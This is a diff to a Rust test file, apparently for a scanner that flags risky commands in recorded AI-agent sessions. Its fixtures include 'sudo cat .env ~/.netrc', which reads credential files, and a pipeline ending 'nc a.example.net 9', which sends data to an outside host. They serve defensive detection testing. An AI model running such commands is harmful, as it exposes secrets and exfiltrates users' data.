@@ -2,9 +2,14 @@
 
 #[cfg(unix)]
 mod browser;
+mod chains;
 mod configuration;
+mod correlations;
+mod hidden;
+mod incidents;
 mod indicators;
 mod integrity;
+mod origin;
 mod pack;
 mod report;
 mod secrets;
@@ -27,6 +32,20 @@ fn running(commands: &[&str]) -> Rollout {
 fn declining(rollout: Rollout, command: &str) -> Rollout {
     let arguments = json!({"cmd": command, "sandbox_permissions": "require_escalated"});
     rollout.call("no", "exec_command", arguments).output("no", "exec command rejected by user")
+}
+
+/// The findings of one rule.
+fn found(run: &Run, rule: &str, fields: &[&str]) -> Vec<String> {
+    run.select(|row| row["rule_id"] == rule, fields)
+}
+
+fn patching(rollout: Rollout, id: &str, body: &str) -> Rollout {
+    let input = format!("*** Begin Patch\n{body}\n*** End Patch");
+    let output =
+        "Exit code: 0\nWall time: 0 seconds\nOutput:\nSuccess. Updated the following files:\n";
+    rollout
+        .item(json!({"type": "custom_tool_call", "call_id": id, "name": "apply_patch", "input": input}))
+        .item(json!({"type": "custom_tool_call_output", "call_id": id, "output": output}))
 }
 
 #[track_caller]
@@ -72,6 +91,25 @@ fn levels_exclusions_and_filters_narrow_both_the_rows_and_the_check() {
         assert_eq!(run.rows().len(), rows, "{flags:?}");
     }
     assert!(hunt(&image, &["-q", "--exclude-rule", "typo"]).stderr.contains("typo"));
+}
+
+#[test]
+fn each_finding_has_an_id_of_its_own_whichever_others_are_reported() {
+    let image = Image::new().rollout(&running(&["sudo cat .env ~/.netrc", "sudo cat .env"]));
+    let all = hunt(&image, &[]).table(&["event_id", "source_event_id"]);
+    let ids: std::collections::BTreeSet<_> = all.iter().map(|row| &row[..24]).collect();
+    assert_eq!((all.len(), ids.len()), (5, 5));
+    for row in hunt(&image, &["--min-level", "medium"]).table(&["event_id", "source_event_id"]) {
+        assert!(all.contains(&row), "{row} is not in {all:?}");
+    }
+}
+
+#[test]
+fn a_command_past_a_parsing_bound_is_a_finding() {
+    let (wrapped, piped) = ("env ".repeat(20) + "id", "cat a | ".repeat(40) + "nc a.example.net 9");
+    let commands = [&*wrapped, &piped, "env env id", "cat a | cat | nc a.example.net 9"];
+    let run = hunt(&Image::new().rollout(&running(&commands)), &[]);
+    assert_eq!(found(&run, "command-not-analysed", &["tool_use_id"]), ["0", "1"]);
 }
 
 #[test]
